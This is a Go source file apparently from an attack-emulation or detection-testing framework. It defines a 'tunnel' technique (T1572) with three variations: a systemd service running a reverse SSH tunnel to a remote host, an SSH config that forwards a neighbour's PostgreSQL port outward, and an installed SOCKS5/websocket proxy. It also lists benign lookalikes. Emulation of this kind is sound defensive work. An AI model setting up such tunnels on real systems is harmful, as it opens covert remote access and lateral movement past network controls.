package technique

import "github.com/postmortem/postmortem/internal/proving/stage"

var tunnel = &Technique{
	Name: "tunnel", Stage: stage.Lateral, ID: "T1572",
	Twin: "A support tunnel; a database port forward",
	Variations: []Variation{
		{Is: "a reverse tunnel as a service", Needs: Root, Do: func(a *Act) {
			a.service("ExecStart=/usr/bin/ssh -N -R " + a.Number(20000, 40000) + ":localhost:22 tunnel@" + a.remote() + "\n")
		}},
		{Is: "a forward to a neighbour, from an SSH config", Do: func(a *Act) {
			config := "Host relay\n  HostName " + a.remote() + "\n  RemoteForward " + a.Number(20000, 40000) + " " + a.peer() + ":5432\n"
			a.launch("ssh -N -F " + a.write(a.programPath()+".conf", 0o600, config).Values[0] + " relay")
		}},
		{Is: "a proxy program", Do: func(a *Act) { a.launch(a.install(a.programPath(), a.client("socks5", "websocket")).Values[0]) }},
	},
}
